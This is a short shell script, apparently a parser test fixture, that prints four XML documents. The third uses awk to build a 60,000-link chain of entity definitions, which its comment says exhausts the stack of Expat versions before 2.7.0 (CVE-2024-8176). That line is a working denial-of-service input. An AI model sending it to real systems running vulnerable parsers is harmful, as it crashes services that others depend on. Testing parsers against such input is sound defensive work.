#!/bin/sh
# Prints four documents, one a line. In the third, each entity refers to the one before it, and Expat
# before 2.7.0 follows that chain by recursion until its stack runs out (CVE-2024-8176).
echo '<list><item/><item><name/></item></list>'
echo '<list><item></list>'
awk 'BEGIN {
    printf "<!DOCTYPE a [<!ENTITY e0 \"end\">"
    for (n = 1; n <= 60000; n++) printf "<!ENTITY e%d \"&e%d;\">", n, n - 1
    print "]><a>&e60000;</a>"
}'
echo '<still><here/></still>'
